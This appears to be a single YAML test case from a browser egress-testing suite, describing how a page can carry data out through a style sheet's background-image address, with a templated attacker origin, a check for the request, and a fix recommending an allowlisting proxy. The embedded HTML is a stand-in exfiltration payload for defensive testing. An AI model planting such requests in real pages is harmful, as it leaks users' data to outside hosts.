id: browser/css-background
kind: hostile
purpose: Carries data out in the address of a style sheet's background image.
severity: high
references: [T1041]
success: { arrived: attacker-web }
fix: Give the browser a network of its own, whose only way out is a proxy with an allowlist.
page:
  html: |
    <h1>Today's news</h1>
    <style>h1 { background: url("{{attacker-web.origin}}/{{mark}}.png") }</style>
    <script>
      attempt(() => requested("{{attacker-web.origin}}/{{mark}}.png"));
    </script>
